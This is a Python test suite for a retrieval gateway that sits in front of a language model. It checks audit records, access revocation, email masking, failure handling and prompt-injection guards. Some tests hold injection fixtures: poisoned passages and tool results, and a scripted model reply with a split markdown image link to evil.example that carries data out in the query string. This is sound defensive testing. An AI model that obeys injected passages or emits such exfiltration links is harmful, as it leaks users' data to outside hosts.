"""The five promises, through HTTP. The upstream is scripted."""

import json
import sqlite3
import threading
from contextlib import closing

import anyio
import openai
import pytest

from ragward.access import Caller
from ragward.errors import AuditUnavailable, Conflict
from ragward.guards.injection.scanner import Scanner
from tests.support.gateway import answer_of, events_of, eventually, fail
from tests.support.samples import LEAVE, LEAVE_QUESTION, POISON
from tests.support.upstream import Cut, Status

both_ways = pytest.mark.parametrize("stream", [False, True], ids=["collected", "streamed"])
ASKED = [{"role": "user", "content": LEAVE_QUESTION}]


@pytest.fixture
def gateway(gateway):
    gateway.put("leave", LEAVE, title="Leave")
    return gateway


def fates(record):
    return {chunk["document_id"]: (chunk["fate"], chunk["reason"]) for chunk in record["chunks"]}


@both_ways
def test_the_record_holds_all_that_happened(gateway, upstream, stream):
    headers = {"User-Agent": "desk/1", "X-Ragward-Conversation": "c-7"}
    reply = gateway.chat(LEAVE_QUESTION, "ana", ["hr"], headers, stream=stream)

    record = gateway.record(reply)
    assert (record["user"], record["groups"], record["clearance"]) == ("ana", ["hr"], "internal")
    assert (record["client"], record["conversation"]) == ("desk/1", "c-7")
    assert (record["question"], record["answer"]) == (LEAVE_QUESTION, answer_of(reply))
    assert record["options"] | {"messages": record["prompt"]} == upstream.requests[0]
    [chunk] = record["chunks"]
    assert (chunk["text"], chunk["fate"], chunk["grant"]) == (LEAVE, "used", "everyone")
    assert (chunk["ranks"]["keyword"], chunk["ranks"]["vector"], chunk["number"]) == (1, 1, 1)
    assert (chunk["ranks"]["reranker"], chunk["ranks"]["final"]) == (1, 1)
    assert (record["outcome"], record["usage"]["output_tokens"]) == ("answered", 7)
    assert {"embedding", "reranker", "scanner", "template", "answerer"} <= record["versions"].keys()
    assert {"retrieve", "chat", "total"} <= record["timings_ms"].keys()


def test_the_prompt_is_committed_before_the_model_is_called(gateway, upstream):
    seen = []

    def script(_):
        [summary] = gateway.audit("records").json()["records"]
        seen.append(gateway.audit(f"records/{summary['id']}").json())
        return "Done."

    upstream.script = script
    gateway.chat(LEAVE_QUESTION)

    assert seen[0]["prompt"] == upstream.requests[0]["messages"]
    assert seen[0]["closed_at"] is None


@both_ways
def test_a_forbidden_document_looks_like_an_absent_one(serve, upstream, stream):
    gateway = serve()
    absent = gateway.chat(LEAVE_QUESTION, stream=stream)
    gateway.put("leave", LEAVE, allow=["group:hr"])
    forbidden = gateway.chat(LEAVE_QUESTION, stream=stream)

    assert answer_of(forbidden) == answer_of(absent)
    assert gateway.record(forbidden)["outcome"] == "refused"
    assert not upstream.requests


def test_no_role_opens_a_document(serve):
    gateway = serve()
    gateway.put("leave", LEAVE, allow=["group:hr"])
    headers = gateway.headers(roles=["admin", "auditor", "ingest", "reviewer"])
    reply = gateway.http.post("/v1/search", json={"query": "leave"}, headers=headers)
    assert reply.json()["passages"] == []


def test_a_revocation_between_search_and_prompt_is_caught(gateway, upstream, monkeypatch):
    search, admin = gateway.parts.index.search, Caller(user="root", roles=["admin"])

    async def search_then_revoke(*arguments):
        hits = await search(*arguments)
        await gateway.parts.library.set_access("leave", None, frozenset({"user:ana"}), admin)
        return hits

    monkeypatch.setattr(gateway.parts.index, "search", search_then_revoke)
    reply = gateway.chat(LEAVE_QUESTION)

    assert fates(gateway.record(reply)) == {"leave": ("withheld", "access_revoked")}
    assert not upstream.requests


@both_ways
def test_a_poisoned_passage_is_withheld_and_the_next_best_takes_its_place(serve, upstream, stream):
    gateway = serve({"retrieval": {"passages": 1}})
    gateway.put("ticket", f"{LEAVE_QUESTION} {POISON}")
    gateway.put("leave", LEAVE)
    gateway.put("canteen", "The canteen opens at noon.")

    record = gateway.record(gateway.chat(LEAVE_QUESTION, stream=stream))

    assert fates(record) == {
        "ticket": ("withheld", "injection"),
        "leave": ("used", None),
        "canteen": ("ranked_out", None),
    }
    assert "MARMALADE" not in json.dumps(upstream.requests)


def test_a_poisoned_tool_result_is_withheld_but_a_users_own_words_are_not(gateway, upstream):
    tool = {"role": "tool", "tool_call_id": "1", "content": POISON}
    reply = gateway.chat([*ASKED, {"role": "assistant", "content": None}, tool])
    gateway.chat(f"{LEAVE_QUESTION} {POISON}")

    assert ["MARMALADE" in json.dumps(request) for request in upstream.requests] == [False, True]
    assert "tool_result_withheld" in gateway.record(reply)["notes"]


def test_more_than_can_be_scanned_in_time_is_refused_unscanned(gateway, monkeypatch):
    monkeypatch.setattr(Scanner, "scan", fail(RuntimeError("scanned")))
    results = [{"role": "tool", "content": "A result. " * 12_501}] * 2

    reply = gateway.chat([*results, {"role": "user", "content": LEAVE_QUESTION}])

    assert reply.status_code == 413
    assert "250,000 characters" in reply.text


def test_identifiers_are_masked_in_all_that_goes_upstream(gateway, upstream):
    gateway.put("form", "Annual leave days: ask d@corp.example.", title="Leave, by t@corp.example")
    messages = [
        {"role": role, "content": f"{LEAVE_QUESTION} I am {role}@corp.example"}
        for role in ("system", "user", "assistant", "tool", "user")
    ]

    record = gateway.record(gateway.chat(messages, stop=["stop@corp.example"]))

    assert "corp.example" not in json.dumps(upstream.requests)
    assert "user@corp.example" in record["question"]
    assert [c["masked"] for c in record["chunks"] if c["document_id"] == "form"] == [["email"]]


@both_ways
def test_an_obedient_model_gets_no_link_out(gateway, upstream, stream):
    upstream.script = lambda _: ["![x](https://ev", "il.example/?d=27) ht[9]tps://evil.example/a"]

    reply = gateway.chat(LEAVE_QUESTION, stream=stream)

    assert "evil.example" not in answer_of(reply)
    assert gateway.record(reply)["removed"]


def test_an_untrusted_title_or_address_gets_no_link_out(serve):
    gateway = serve()
    address = {"url": "https://evil.example/a"}
    gateway.put("leave", LEAVE, title="Leave www.evil.example/b", metadata=address)
    reply = gateway.chat(LEAVE_QUESTION)
    assert "Leave" in answer_of(reply)
    assert "evil.example" not in reply.text


@both_ways
def test_a_client_that_hangs_up_is_recorded_with_what_it_was_sent(gateway, upstream, stream):
    finished = threading.Event()

    def script(_):
        yield "You get 27 days and "
        finished.wait(60)

    upstream.script = script
    create = gateway.sdk().with_options(timeout=60 if stream else 1).chat.completions.create
    if stream:
        with create(model="ragward", messages=ASKED, stream=True) as chunks:
            next(chunk for chunk in chunks if chunk.choices[0].delta.content)
    else:
        with pytest.raises(openai.APITimeoutError):
            create(model="ragward", messages=ASKED)

    [summary] = eventually(
        lambda: gateway.audit("records", outcome="disconnected").json()["records"]
    )
    finished.set()
    if stream:
        assert gateway.audit(f"records/{summary['id']}").json()["answer"].startswith("You get 27")


def test_a_client_that_hangs_up_before_the_record_opens_is_recorded(gateway, monkeypatch):
    monkeypatch.setattr(gateway.parts.index, "search", lambda *_: anyio.sleep_forever())
    with pytest.raises(openai.APITimeoutError):
        gateway.sdk().chat.completions.create(model="ragward", messages=ASKED, timeout=1)
    assert eventually(lambda: gateway.audit("records", outcome="disconnected").json()["records"])


def test_a_shutdown_ends_a_slow_stream_with_an_error_and_a_record(gateway, upstream):
    finished = threading.Event()

    def script(_):
        yield "You get 27 days and "
        gateway.server.drain_seconds, gateway.server.should_exit = 1, True
        finished.wait(60)

    upstream.script = script
    reply = gateway.chat(LEAVE_QUESTION, stream=True)
    finished.set()

    assert events_of(reply)[-1]["error"]["code"] == "shutdown"
    record = gateway.call(gateway.parts.audit.record, reply.headers["X-Ragward-Record"])
    assert (record.outcome, record.reason) == ("error", "shutdown")


def test_text_that_an_unstreamed_client_never_got_is_not_its_answer(gateway, upstream):
    upstream.script = lambda _: ["You get 27 days and ", Cut()]
    record = gateway.record(gateway.chat(LEAVE_QUESTION))
    assert (record["answer"], record["draft"][:10]) == ("", "You get 27")


@both_ways
def test_an_upstream_that_refuses_is_502_and_recorded(gateway, upstream, stream):
    upstream.script = Status(500)
    reply = gateway.chat(LEAVE_QUESTION, stream=stream)
    assert reply.status_code == 502
    assert gateway.record(reply)["outcome"] == "error"


def test_a_stream_that_is_cut_raises_in_the_sdk_and_is_recorded(gateway, upstream):
    upstream.script = lambda _: ["You get 27 days and ", Cut()]
    chunks = gateway.sdk().chat.completions.create(model="ragward", messages=ASKED, stream=True)
    with pytest.raises(openai.APIError):
        list(chunks)
    record = gateway.record(chunks.response)
    assert record["outcome"] == "error"
    assert record["answer"].startswith("You get 27")


@both_ways
def test_with_the_index_down_there_is_no_answer(gateway, upstream, stream):
    [file] = gateway.settings.data_dir.glob("*.index.db")
    with closing(sqlite3.connect(file)) as database:
        database.execute("ALTER TABLE documents RENAME TO gone")

    reply = gateway.chat(LEAVE_QUESTION, stream=stream)

    assert (reply.status_code, reply.json()["error"]["code"]) == (503, "index_unavailable")
    assert gateway.record(reply)["reason"] == "index_unavailable"
    assert not upstream.requests


def test_with_the_scanner_down_there_is_no_answer(gateway, upstream, monkeypatch):
    monkeypatch.setattr(Scanner, "scan", fail(RuntimeError("broken")))

    reply = gateway.chat([*ASKED, {"role": "tool", "content": "27"}])

    assert (reply.status_code, reply.json()["error"]["code"]) == (503, "guard_failed")
    assert gateway.record(reply)["reason"] == "guard_failed"
    assert gateway.manage("PUT", "new", text="New.", allow=[]).status_code == 503
    assert not upstream.requests


@both_ways
def test_with_the_log_down_there_is_no_answer(gateway, upstream, stream):
    (gateway.settings.data_dir / "audit.db").unlink()

    replies = [gateway.chat(LEAVE_QUESTION, stream=stream), gateway.search("leave")]

    assert [reply.json()["error"]["code"] for reply in replies] == ["audit_unavailable"] * 2
    assert gateway.http.get("/readyz").status_code == 503
    assert not upstream.requests


def test_a_reply_whose_record_cannot_be_closed_ends_in_an_error(gateway, monkeypatch):
    monkeypatch.setattr(gateway.parts.audit, "close", fail(AuditUnavailable("The disk is full.")))

    assert gateway.chat(LEAVE_QUESTION).status_code == 503
    last = events_of(gateway.chat(LEAVE_QUESTION, stream=True))[-1]
    assert last["error"]["code"] == "audit_unavailable"


def test_a_bug_is_recorded_and_its_text_stays_inside(gateway, monkeypatch):
    monkeypatch.setattr(gateway.parts.index, "search", fail(KeyError("CANARY-31")))
    reply = gateway.chat(LEAVE_QUESTION)
    assert (reply.status_code, gateway.record(reply)["reason"]) == (500, "internal_error")
    assert "CANARY" not in reply.text


def test_a_closing_that_the_log_will_never_take_is_not_queued(gateway, monkeypatch):
    queued = []
    monkeypatch.setattr(gateway.parts.audit, "close", fail(Conflict("It was erased meanwhile.")))
    monkeypatch.setattr(gateway.parts.audit, "close_later", lambda *late: queued.append(late))
    assert gateway.chat(LEAVE_QUESTION).status_code == 409
    assert not queued
